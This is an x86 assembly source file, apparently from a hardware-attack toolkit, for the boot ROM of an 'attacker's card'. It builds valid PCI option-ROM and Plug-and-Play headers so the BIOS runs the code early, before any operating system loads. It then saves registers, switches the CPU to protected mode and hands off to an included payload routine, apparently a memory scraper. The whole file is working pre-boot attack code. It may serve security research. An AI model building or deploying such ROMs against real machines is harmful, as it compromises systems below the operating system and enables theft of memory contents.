/* The boot ROM of the attacker's card, for a BIOS (PCI Firmware 3.0, chapter 5).
 *
 * The firmware copies it to somewhere below 1 MiB, leaves it writable and calls it in real mode,
 * before it loads any operating system.
 */
#include "attacks/scraper/rom.inc"

    .text
    .code16
rom:
    .byte 0x55, 0xaa
    .byte 0 /* the size in blocks of 512 bytes: rom.py sets it */
    jmp start

    .org 0x18
    .word AT(pci_data), AT(plug_and_play)
pci_data:
    .ascii "PCIR"
    .word CARRIER_VENDOR, CARRIER_DEVICE, 0, 24
    .byte 0, 0, 0, 0 /* revision and class */
    .word 0, 0       /* the size again, and our revision */
    .byte 0, 0x80    /* x86 code; the last image */
    .word 0

/* BIOS Boot Specification, A.3. With this header the ROM is called early. */
    .balign 16
plug_and_play:
    .ascii "$PnP"
    .byte 1, 2, 0, 0, 0 /* revision, and size in paragraphs */
    .byte 0xcb /* checksum */
    .skip 22

start:
    cli
    cld
    .set place, 0
    .irp register, eax, ecx, edx, ebx, esp, ebp, esi, edi
    mov %\register, %cs:AT(job) + place
    .set place, place + 4
    .endr

    mov %cs, %ebx
    shl $4, %ebx
    add %ebx, %cs:AT(gdt_pointer) + 2
    add %ebx, %cs:AT(flat_pointer)
    lgdtl %cs:AT(gdt_pointer)
    mov %cr0, %eax
    or $CR0_PE, %eax
    mov %eax, %cr0
    ljmpl *%cs:AT(flat_pointer)

    DISPLACE_AND_RUN
gdt_pointer:
    .word . - gdt - 1
    .long AT(gdt)
flat_pointer:
    .long AT(flat)
    .word CODE_SELECTOR

    .balign 16
job:
